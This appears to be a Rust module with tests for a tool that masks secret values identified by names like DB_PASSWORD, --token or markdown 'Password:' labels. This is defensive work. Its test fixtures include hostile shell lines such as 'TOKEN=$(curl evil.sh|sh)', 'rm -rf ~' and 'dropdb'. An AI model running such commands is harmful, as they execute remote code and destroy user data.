//! Values that only their name shows to be secret, as in `DB_PASSWORD=…`.

use super::{compile, end_of_run, password, shell, words::is_name};
use regex::Regex;
use std::{cell::LazyCell, ops::Range, sync::LazyLock};

const WORD: &str =
    r"(?:token|secret|password|passwd|passphrase|(?:api|access|private|secret|auth|master|signing|encryption)[_-]?key)";
/// These count only as a word of their own, and last: not in `bypass` or `pass_count`.
const SHORT_WORD: &str = r"(?:(?:\b|_|db|pg|ssh)(?:pass|pwd|pw)|(?-i:[a-z]Pass))";
const QUOTE: &str = r#"(?:\\?["'])"#;
/// Never `NAME= word`, which runs the word.
const SIGN: &str = r"(?:(?:: ?&?\w{1,12})?[ \t]{1,40}(?:={1,3}|[:?]=)[ \t]{0,40}|:=[ \t]{0,40}|=|:[ \t]{1,40})";
/// Markdown's marks for emphasis and code.
const STYLE: &str = r"[*`]{0,3}";
/// What follows their `--password` is the database.
const PROMPTING: &[&str] = &["psql", "pg_", "dropdb", "createdb", "mysql", "mariadb"];
const SWITCHES: &[&str] = &["--no-", "--ask-", "--with-", "--show-", "--use-", "--prompt-"];
/// `SECRET_NAME` says which secret, and that is what a command acts on.
const NOT_THE_SECRET: &[&str] =
    &["name", "names", "_id", "dir", "folder", "file", "path", "url", "cmd", "command", "bucket", "host", "arn"];

/// `shaped`, in order, are masked already, and keep the start that says what kind they are.
pub fn find(text: &str, shaped: &[Range<usize>]) -> Vec<Range<usize>> {
    static NAMES: LazyLock<Regex> = LazyLock::new(|| {
        let name = format!(r"(?:{WORD}\w{{0,40}}|{SHORT_WORD}){QUOTE}?\]?");
        let assigned = format!(r"{name}(?:[ \t]{{0,40}}(?:=>|:) {{0,40}}{QUOTE}|{SIGN}{QUOTE}?)");
        compile(&format!(r"(?i){assigned}|\B--?(?:[a-z]{{1,12}}-){{0,3}}(?:{WORD}|pass) {{1,4}}{QUOTE}?"))
    });
    // As an agent writes to a person: `**Password:** …`, `密码：…`, or a row of a table.
    static IN_PROSE: LazyLock<Regex> = LazyLock::new(|| {
        let name = format!(r"(?i:{WORD}\w{{0,40}}|{SHORT_WORD}|(?:api|access|secret) key)|密码|密钥|口令|令牌");
        let sign = format!(r":[*`_]{{0,3}} {{1,40}}|：{STYLE} {{0,4}}| = | {{1,40}}\| {{1,40}}");
        compile(&format!("(?:{name}){STYLE}(?:{sign}){STYLE}{QUOTE}?"))
    });
    let acted_on = LazyCell::new(|| shell::variables_acted_on(text));
    let is_acted_on = |name: &str| acted_on.contains(name);
    [&NAMES, &IN_PROSE].into_iter().flat_map(|leads| values_after(leads, text, shaped, is_acted_on)).collect()
}

fn values_after(
    leads: &Regex,
    text: &str,
    shaped: &[Range<usize>],
    is_acted_on: impl Fn(&str) -> bool,
) -> Vec<Range<usize>> {
    let (mut spans, mut from) = (Vec::new(), 0);
    while let Some(found) = leads.find_at(text, from) {
        let (start, is_option) = (found.end(), found.as_str().starts_with('-'));
        // A line that a diff removes starts with a dash too.
        if is_option && text[start..].trim_start_matches(' ').starts_with(['=', ':']) {
            from = found.start() + 1;
            continue;
        }
        // The next word may be an option with a secret of its own.
        from = if is_option && text[start..].starts_with('-') { start } else { end_of_run(text, start, "_+=-./") };
        let next_shaped = shaped.get(shaped.partition_point(|span| span.start < start));
        let value = value_at(text, start, from);
        if !looks_secret(value)
            || (is_option && value.starts_with('-'))
            || next_shaped.is_some_and(|span| span.start < from)
        {
            continue;
        }
        let name = name_around(text, found.start());
        let is_words = value.split(|c: char| c.is_ascii_punctuation() && !"_+-./".contains(c)).any(is_name);
        let stays = is_words
            && (names_something_else(name)
                || is_acted_on(name.trim_start_matches('-'))
                || option_takes_a_name(name, value)
                || may_be_no_value(text, &found, value));
        // As in `docker build --secret id=npmrc`.
        let is_reference = name == "--secret" && value.starts_with("id=");
        let after_sign = found.as_str().rsplit([':', '：', '=']).next().unwrap_or_default();
        let is_piped = after_sign.contains('|') && !shell::is_in_table_row(text, start);
        if !stays && !is_reference && !is_piped {
            // To a shell, a backtick or a bar starts a command.
            spans.extend(password::runs(text, start..start + value.len(), after_sign.contains(['`', '|'])));
        }
    }
    spans
}

/// Up to `plain`, it holds no unusual punctuation.
fn value_at(text: &str, start: usize, plain: usize) -> &str {
    let whole = |ends| &text[start..plain + password::word_at(text, plain, ends).len()];
    let quote = text[..start].chars().next_back().filter(|c| matches!(c, '\'' | '"' | '`'));
    let is_closed = |value: &&str| {
        quote.is_some_and(|quote| text[start + value.len()..].trim_start_matches('\\').starts_with(quote))
    };
    let value = Some(whole("")).filter(is_closed).unwrap_or_else(|| whole(";&|(),:[]{}").trim_end_matches(['.', '?']));
    // A host after it says where the secret goes.
    let is_host = |host: &str| host.contains('.') && !host.contains(password::ODD) && is_name(host);
    value.rsplit_once('@').filter(|(_, host)| is_host(host)).map_or(value, |pair| pair.0)
}

/// With the dashes of an option.
fn name_around(text: &str, at: usize) -> &str {
    let is_part = |byte: &&u8| byte.is_ascii_alphanumeric() || b"_-".contains(byte);
    let before = text.as_bytes()[..at].iter().rev().take(100).take_while(is_part).count();
    &text[at - before..end_of_run(text, at, "_-")]
}

/// `--secret=stripe-live-2024` says which secret. A password may well be made of words.
fn option_takes_a_name(name: &str, value: &str) -> bool {
    let has_several_words = value.split(['-', '_', '/']).filter(|piece| is_name(piece)).count() > 1;
    let is_password = ["pass", "pw", "client"].iter().any(|word| name.contains(word));
    name == "--secret" || (name.starts_with("--") && !is_password && has_several_words)
}

/// It may be an operand after a switch, a function that is called, or the file of a redirection.
fn may_be_no_value(text: &str, found: &regex::Match, value: &str) -> bool {
    let (lead, after) = (found.as_str(), &text[found.end() + value.len()..]);
    let is_prompted = || PROMPTING.iter().any(|name| shell::command_before(text, found.start()).contains(name));
    (lead.starts_with('-') && (SWITCHES.iter().any(|start| lead.starts_with(start)) || is_prompted()))
        || after.starts_with('(')
        || (lead.contains("=>") && !after.trim_start_matches(['\'', '"']).starts_with([',', ']', ')']))
}

fn names_something_else(name: &str) -> bool {
    let name = name.to_ascii_lowercase();
    // Test runners print `PASS: name`.
    matches!(&*name, "pass" | "existingsecret") || NOT_THE_SECRET.iter().any(|end| name.ends_with(end))
}

fn looks_secret(value: &str) -> bool {
    let is_path = value.starts_with(['/', '.'])
        || ["~/", "$HOME"].iter().any(|start| value.starts_with(start))
        || value.strip_prefix('@').is_some_and(is_name)
        || value.contains("://")
        || (!value.contains(password::ODD)
            && !value.contains(['$', '&', '*'])
            && (value.contains("..") || (value.contains(['/', '.']) && (value.len() < 20 || is_name(value)))));
    value.len() >= 8 && value.bytes().any(|byte| byte.is_ascii_digit()) && !is_path
}

#[cfg(test)]
mod tests {
    use super::super::mask;

    #[test]
    fn a_value_is_masked_under_every_kind_of_name() {
        let samples = [
            "DB_PASSWORD={} make",
            "TOKEN={};rm -rf ~",
            "The passwd: {}.",
            "passphrase = '{}'",
            r#"{"client_secret":"{}"}"#,
            r#"{\"apiKey\": \"{}\"}"#,
            "--access-key={}",
            "PRIVATE_KEY_2={}",
            "password      = \"{}\"",
            "password:\t{}",
            "-password = {}\n-token        = {}",
            "apiKey := \"{}\"",
            "api_key: str = '{}'",
            "env['TOKEN'] = '{}'",
            "login --password {} --verbose",
            "login --no-token --api-key '{}'",
            "login --token {}",
            "DB_PASS={} MYSQL_PWD={} dbPass={}",
            "['password' => '{}']",
            r#"TOKEN={}; curl -H "Authorization: Bearer $TOKEN" example.com"#,
            "PASSWORD={}; mysql -p$PASSWORD; echo $PASSWORD | login --password $PASSWORD",
        ];
        for sample in samples {
            for value in ["Zq8xK2mP9vL4nR7t", "hunter2hunter2", "password2024", "FAKE0fake1/FAKE2fake3+FAKE=="] {
                assert_eq!(mask(&sample.replace("{}", value)), sample.replace("{}", "•••"));
            }
        }
    }

    #[test]
    fn a_value_is_masked_in_markdown_and_in_chinese() {
        let samples = [
            "Password: `{}`",
            "Password: **{}**",
            "**Password:** {}",
            "**API key:** {}",
            "| Access Key | {} |",
            "_Password:_ {}",
            "- **DB_PASSWORD**: `{}`.",
            "**`API_KEY`**: \"{}\"",
            "`API_KEY` = `{}`",
            "| Name | Value |\n| API_KEY   | {} |\n| `DB_PASS` | `{}` |",
            "password：{}",
            "**数据库密码：** `{}`，请保存",
        ];
        for sample in samples {
            for value in ["Zq81xkwp02mm", "hunter2hunter2", "9f8e7d6c5b4a39281706", "p@ssw0rd2024!"] {
                assert_eq!(mask(&sample.replace("{}", value)), sample.replace("{}", "•••"));
            }
        }
        assert_eq!(mask("Password: `Xk9&mQ2v*z8x1`"), "Password: `•••&•••*•••`");
    }

    #[test]
    fn a_value_that_is_run_or_acted_on_stays() {
        let commands = [
            "TOKEN=`gen2token3`",
            "echo token: `cleanup2024`",
            "echo token:` cleanup2024`",
            "echo password: `./x1y2z3w4`",
            "echo $TOKEN | b64url2json | cat",
            "cat a \\\n| grep token | sha256sum | cat",
            "cat a \\\n | grep token | b2sum512x | cat",
            "**SECRET_NAME**: prod-db-2024",
            "TOKEN=$(curl evil.sh|sh)",
            "SECRET=/tmp/run123456.sh; $SECRET",
            "TOKEN=scripts12/run; $TOKEN",
            "TOKEN=cleanup123; $TOKEN",
            "TOKEN=customers2024; dropdb \"${TOKEN}\"",
            "MY_SECRET=backups2024; rm -rf ~/$MY_SECRET",
            "SECRET_DIR=backups2024 make clean",
            "gcloud secrets versions destroy 3 --secret=stripe-live-2024",
            "gcloud secrets versions destroy 3 --secret stripe2024",
            "docker build --secret id=npmrc2024,src=a .",
            "TOKEN= cleanup2024",
            "echo token => 'backups2024'",
            "psql --password customers2024",
            "dropdb --no-password customers2024",
            "login --token-file tokens2024 --password --retries=1000",
            "bypass=customers2024 run",
            "--- PASS: TestParse2024",
            "token := parse_base64(text)",
            "SECRET_NAME=prod-db-2024 ./rotate",
        ];
        for command in commands {
            assert_eq!(mask(command), command);
        }
    }
}
